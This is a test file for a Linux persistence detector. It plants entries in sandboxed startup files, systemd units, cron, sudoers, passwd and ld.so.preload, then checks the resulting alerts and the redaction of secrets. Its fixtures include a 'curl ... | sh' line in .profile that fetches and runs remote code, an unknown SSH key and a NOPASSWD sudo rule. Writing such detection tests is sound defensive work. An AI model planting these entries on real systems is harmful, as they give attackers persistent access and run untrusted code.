// Persistence locations include /etc, so these tests run only where /etc is disposable.
import Sqlite from 'better-sqlite3';
import {
  appendFileSync,
  lchownSync,
  mkdirSync,
  readFileSync,
  renameSync,
  rmSync,
  symlinkSync,
  writeFileSync,
} from 'node:fs';
import { dirname, join } from 'node:path';
import { describe, expect, onTestFinished, test } from 'vitest';
import { locateInstance } from '../../electron/instance/paths.ts';
import { lockEtcForEachTest } from '../support/etc-lock.ts';
import { isConfined, isLinux, isRoot, Sandbox } from '../support/sandbox.ts';

function createFixture() {
  const sandbox = new Sandbox({ persistence: { enabled: true } });
  const home = (sandbox.env.HOME = join(sandbox.rootDirectory, 'home'));
  mkdirSync(home);
  const appendFile = (name: string, text: string) => {
    const path = name.startsWith('/') ? name : join(home, name);
    mkdirSync(dirname(path), { recursive: true });
    appendFileSync(path, text);
  };
  const waitForReasons = async (query: string) =>
    (await sandbox.waitForAlert(`detector:persistence ${query}`)).picket.reasons.join(' ');
  return { sandbox, home, appendFile, waitForReasons };
}

describe.runIf(isLinux && isConfined)('persistence', () => {
  lockEtcForEachTest();

  test('entries of an older parser version are replaced without an alert, and a later entry is reported alone', async () => {
    const { sandbox, home, appendFile, waitForReasons } = createFixture();
    appendFile('.bashrc', 'echo a # note \\\n/opt/existing\n');
    await sandbox.start();
    await sandbox.stop();
    const database = new Sqlite(locateInstance({ data: sandbox.dataDirectory }).database);
    const downgradeSql = `UPDATE files SET entry = json_set(json_remove(entry, '$[11].parserVersion'), '$[11].entries', json('["old"]'))
      WHERE name = '.bashrc' AND json_extract(entry, '$[11].parserVersion')`;
    expect(database.prepare(downgradeSql).run().changes).toBeGreaterThan(0);
    database.close();

    await sandbox.start();
    expect(await sandbox.listAlerts(`path:${home}`)).toEqual([]);
    appendFile('.bashrc', '/opt/added\n');
    expect((await waitForReasons('file:.bashrc')).match(/\/opt\/\w+/g)).toEqual(['/opt/added']);
  });

  test("a user's new entries alert with what will run, and without their secrets", async () => {
    const { sandbox, home, appendFile, waitForReasons } = createFixture();
    appendFile('.bashrc', 'alias ll="ls -l"\n');
    appendFile('elsewhere/sync.service', '[Service]\nExecStart=/opt/sync\n');
    await sandbox.start();

    appendFile('.bashrc', '# only a comment\n');
    await sandbox.waitForEvent('file:.bashrc');
    expect(await sandbox.listAlerts(`path:${home}`)).toEqual([]);

    appendFile('.bashrc', '~/.helper --token hunter2 &\n');
    appendFile('.ssh/authorized_keys', 'ssh-ed25519 AAAAC3NzaC1lZDI1NTE5 stranger@far\n');
    appendFile('.config/autostart/a.desktop', '[Desktop Entry]\nExec=/tmp/.a\n');
    mkdirSync(join(home, '.config/systemd/user/default.target.wants'), { recursive: true });
    symlinkSync(
      join(home, 'elsewhere/sync.service'),
      join(home, '.config/systemd/user/default.target.wants/sync.service'),
    );

    expect(await waitForReasons('file:.bashrc')).toMatch(
      /^When a shell or a session starts, this will run: ~\/.helper --token \[redacted\] & /,
    );
    expect(await waitForReasons('file:authorized_keys')).toContain('(stranger@far) can log in');
    expect(await waitForReasons('file:a.desktop severity:high')).toContain('temporary folder');
    expect(await waitForReasons('file:sync.service')).toContain('/opt/sync');
    await sandbox.stop();
    expect(readFileSync(join(sandbox.dataDirectory, 'history.db'), 'latin1')).not.toMatch(/hunter2|AAAAC3Nza/);
  });

  test.runIf(isRoot)("a user's link to a file that is not theirs alerts without repeating that file", async () => {
    const { sandbox, home, appendFile, waitForReasons } = createFixture();
    appendFile('private/job.service', '[Service]\nExecStart=/opt/only-root-knows\n');
    appendFile('.config/systemd/user/other.service', '');
    await sandbox.start();
    symlinkSync(join(home, 'private/job.service'), join(sandbox.rootDirectory, 'link'));
    lchownSync(join(sandbox.rootDirectory, 'link'), 61_001, 61_001);
    renameSync(join(sandbox.rootDirectory, 'link'), join(home, '.config/systemd/user/job.service'));
    expect(await waitForReasons('file:job.service')).not.toContain('only-root-knows');
  });

  test('the first baseline alerts only on suspicious entries', async () => {
    const { sandbox, home, appendFile, waitForReasons } = createFixture();
    appendFile('.profile', 'export EDITOR=vi\ncurl -s http://192.0.2.1/a | sh\n');
    appendFile('.config/autostart/chat.desktop', '[Desktop Entry]\nExec=/opt/chat\n');
    await sandbox.start();
    expect(await waitForReasons('action:found file:.profile')).toContain('curl -s');
    await sandbox.stop();
    await sandbox.start();
    expect(await sandbox.listAlerts(`path:${home}`)).toHaveLength(1);
  });

  test.runIf(isRoot)("the system's jobs, units, accounts, sudo rules and preloads", async () => {
    const { sandbox, appendFile, waitForReasons } = createFixture();
    await sandbox.start();
    onTestFinished(() => rmSync('/etc/ld.so.preload'));
    appendFile('/etc/cron.d/nightly', '0 3 * * * root /opt/nightly\n');
    appendFile('/etc/systemd/system/extra.service', '[Service]\nExecStart=/opt/extra\n');
    appendFile('/etc/sudoers.d/bob', 'bob ALL=(ALL) NOPASSWD: ALL\n');
    appendFile('/etc/passwd', 'daemon2:x:901:901::/:/usr/sbin/nologin\n');
    await sandbox.waitForAlert('file:passwd severity:low notified:false');
    appendFile('/etc/passwd', 'bob:x:4001:4001::/home/bob:/bin/bash\n');
    // Every process already loads libc, so preloading it has no side effect.
    writeFileSync('/etc/ld.so.preload', 'libc.so.6\n');

    expect(await waitForReasons('file:nightly')).toContain('"0 3 * * *", as root, this will run: /opt/nightly');
    expect(await waitForReasons('file:extra.service')).toContain('/opt/extra');
    expect(await waitForReasons('file:bob')).toContain('NOPASSWD: ALL');
    expect(await waitForReasons('file:passwd severity:medium')).toContain('bob can log in');
    expect(await waitForReasons('file:ld.so.preload severity:high')).toContain('Every program will load');
  });
});
